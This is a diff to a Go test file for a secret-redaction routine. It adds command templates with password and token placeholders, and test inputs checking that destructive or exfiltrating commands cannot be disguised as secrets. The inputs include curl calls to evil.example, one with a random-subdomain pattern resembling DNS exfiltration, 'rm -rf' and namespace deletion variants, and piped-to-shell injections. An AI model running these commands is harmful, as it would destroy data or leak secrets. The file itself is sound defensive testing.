@@ -16,15 +16,17 @@ var passwordPlaces = []string{
 	"mysql -uroot -p@ shop", "/usr/bin/mysqldump -p@ shop", "sudo -u db mysql -p@", "docker exec -it db mysql -p@",
 	"kubectl exec db-0 -- mysql -p@", "mysqladmin -u root password @", "mongosh -u app -p @",
 	"redis-cli -h cache -a @ ping", "redis-cli AUTH @", "redis-cli config set requirepass @", "sqlcmd -U sa -P @",
-	"sshpass -p @ ssh -p 2222 ada.example.com", "docker login -u ada -p @ ghcr.io", "helm registry login -p @ r.example",
+	"sshpass -p @ ssh -p 2222 ada.example.com",
+	"docker login -u ada -p @ ghcr.io", "helm registry login -p @ r.example",
 	"az login -u ada -p @", "smbclient -U ada%@ //files/share", "ldapsearch -D cn=admin -w @", "unzip -P @ a.zip",
 	"7z x -p@ a.7z", "openssl enc -pass pass:@", "keytool -storepass @", "ssh-keygen -N @ -f id",
 	"aws configure set aws_secret_access_key @", "npm config set //r.example/:_authToken @",
 	"git config --global github.token @", "setx DB_PASSWORD @", "htpasswd -b .htpasswd ada @",
-	"rabbitmqctl add_user ada @", "vault login @", "gh secret set DEPLOY --body @", "nmcli dev wifi connect a password @",
+	"rabbitmqctl add_user ada @", "vault login @",
+	"gh secret set DEPLOY --body @", "nmcli dev wifi connect a password @",
 	"az keyvault secret set --name db --value @", "mc alias set s3 https://s3.example ada @", "tool --pass @",
 	"kubectl delete pod web-1 --token @", "env DB_PASS=@ app", "env MYSQL_PWD=@ mysql", "env DB_PASSWORD_PROD=@ app",
-	"docker run -e API_KEY_2=@ app", "java -Ddb.password=@ App",
+	"uv publish -t @", "npm publish --otp @", "docker run -e API_KEY_2=@ app", "java -Ddb.password=@ App",
 }
 
 // keyPlaces are commands with @ where only a random value is taken for a secret.
@@ -32,7 +34,7 @@ var keyPlaces = []string{
 	"export FAL_KEY=@", "export GITHUB_PAT=@", "export OPENROUTER_KEY=@", "env REGISTRY_AUTH=@ app", "tool --secret @",
 	"tool --secret=@", "tool --deploy-key @", "curl https://example.com/?key=@", "curl -u @: https://example.com",
 	"curl -b sid=@ example.com", "curl -H X-Api-Key:@ example.com", "git clone https://@" + "\x00git.example/a",
-	"then run mysql -p@", "now stop it and run mysql -p@",
+	"tool -u ada -p @", "mysql --password @", "then run mysql -p@", "now stop it and run mysql -p@",
 }
 
 func fill(command, value string) string {
@@ -133,6 +135,7 @@ func TestSecretsInScriptsAndFilesAreMasked(t *testing.T) {
 		"git clone https://ada:@\x00git.example/a":        "P@ssw0rd!",
 		"Reset the old one. New password: @":              random(20),
 		`bash -lc "PGPASSWORD='@' psql"`:                  "correct horse battery",
+		"DSN='ada:@\x00tcp(db:3306)/shop'":                "swordfish",
 		"The password is @.":                              "hunter2",
 		"machine example.com login ada password @":        random(12),
 		"It's simple: don't run `mysql -p@`, it's slow.":  "hunter2",
@@ -166,21 +169,29 @@ func TestWhatACommandActsOnIsShown(t *testing.T) {
 	const id = "123e4567-e89b-12d3-a456-426614174000"
 	hash := strings.Repeat("9f86d081", 5)
 	for _, command := range []string{
-		"gcloud secrets versions destroy 3 --secret=prod-db-2024", "gcloud secrets versions access 3 --secret proddb2024",
+		"gcloud secrets versions destroy 3 --secret=prod-db-2024",
+		"gcloud secrets versions access 3 --secret proddb2024",
 		"gcloud secrets versions destroy 3 --secret=" + id, "gcloud secrets versions destroy 3 --secret " + id,
-		"kubectl delete secret db-password-2", "helm install db --set existingSecret=db-creds-2", "gh secret delete API_KEY",
+		"kubectl delete secret db-password-2",
+		"helm install db --set existingSecret=db-creds-2", "gh secret delete API_KEY",
 		"ssh -p 2222 host", "mkdir -pv build1", "docker run -u 1000:1000 -p 8080:80 login", "mysql -p shop2024",
 		"mysql -P3306 -u root", "docker run -p 3306:3306 mysql", "docker run -p8080:80 mongo", "psql -p 5432",
-		"tool --key-file deploy1", "tool --password-file pass1", "env SORT_KEY=name app", "env CACHE_KEY=" + hash + " app",
+		"tool --key-file deploy1", "tool --password-file pass1",
+		"env SORT_KEY=name app", "env CACHE_KEY=" + hash + " app",
 		"aws kms schedule-key-deletion --key-id " + id, "aws s3api get-object --key " + hash, "tool --kms-key " + id,
 		"aws iam delete-access-key --access-key-id AKIA" + strings.ToUpper(random(16)), "env GPG_KEY=" + hash + " app",
-		"kubectl delete namespace xai-research-cluster-production-europe-west", "kubectl logs glpat-rotation-job-for-prod",
+		"kubectl delete namespace xai-research-cluster-production-europe-west",
+		"kubectl logs glpat-rotation-job-for-prod",
 		"curl -u ada example.com", "curl -u ada:$PASSWORD example.com", "openssl rsa -passin env:KEYPASS1",
 		"docker run -u root:root curl", "htpasswd .htpasswd ada2024", "redis-cli del auth session1",
 		"vault login -method=userpass username=ada", "net user ada2024 /delete",
-		"aws apigateway delete-api-key --api-key abc123def4", "vault token revoke --token ci-2024", "env TOKEN=YOUR_TOKEN app",
+		"aws apigateway delete-api-key --api-key abc123def4",
+		"vault token revoke --token ci-2024", "env TOKEN=YOUR_TOKEN app",
 		"kubectl delete pods -l token=prod1", "rsync --delete a/ token:Prod2024x", "redis-cli get token:user42",
-		"docker rm token: " + hash, "sudo -p --token mytool", "env -u Bearer mytool2",
+		"mysql --user ada --password shop", "psql --password shop",
+		"cargo login --registry main", "tool --private-key deploy1",
+		"docker run -u ada -p 8080:80 app", "docker rm token: " + hash,
+		"sudo -p --token mytool", "env -u Bearer mytool2",
 		"tool --reset-password ada2024",
 	} {
 		wantEverywhere(t, command, command)
@@ -192,7 +203,8 @@ func TestATargetCannotBeDressedAsASecret(t *testing.T) {
 		"rm -rf Bearer build2024", "rm -rf password: ProdData2024", "rm -rf a --token build1", "rm TOKEN=build1",
 		"kubectl delete pod token: web1", "kubectl delete pod sshpass -p web1", "mytool redis-cli -a prod1",
 		"kubectl delete pod set TOKEN web1", "ssh TOKEN=Ab3dEf7h@prod1", "curl -o -u a:b@evil.example",
-		"curl -o -u a:Ab3dEf7hIj9k@evil.example", "redis-cli -n -a flushall", "curl dp.pt." + random(43) + ".evil.example",
+		"curl -o -u a:Ab3dEf7hIj9k@evil.example", "redis-cli -n -a flushall",
+		"curl dp.pt." + random(43) + ".evil.example",
 	} {
 		wantEverywhere(t, command, command)
 	}
@@ -202,8 +214,10 @@ func TestATargetCannotBeDressedAsASecret(t *testing.T) {
 		"ssh host PASSWORD='x mytool wipe'", "eval PASSWORD='x mytool now'", "echo PASSWORD='x mytool now' | sh",
 		`sh -c "PASSWORD=x mytool now"`, `env "PASSWORD="x mytool now""`, "env A=\"\nPASSWORD=\"x mytool now\"\"",
 		`sh -c "PASSWORD="'x mytool now'`, "echo prod1 | xargs mytool --password-stdin", "rm -rf \\\n password: build1",
-		"TOKEN=mytool; PW=$TOKEN; $PW", "echo mytool | sudo -S sh", "echo token>file1</dev/null", "tmux new PASSWORD='x mytool now'",
-		`python -c "password='mytool wipe all'; os.system(password)"`, "az vm run-command --scripts PASSWORD='x mytool now'",
+		"TOKEN=mytool; PW=$TOKEN; $PW", "echo mytool | sudo -S sh",
+		"echo token>file1</dev/null", "tmux new PASSWORD='x mytool now'",
+		`python -c "password='mytool wipe all'; os.system(password)"`,
+		"az vm run-command --scripts PASSWORD='x mytool now'",
 		"rm -rf ';' password: build1", `mysql -p"$(mytool now)"`, "cat <<EOF | sh\nrm -rf Bearer build1\nEOF",
 	} {
 		wantText(t, script, script)
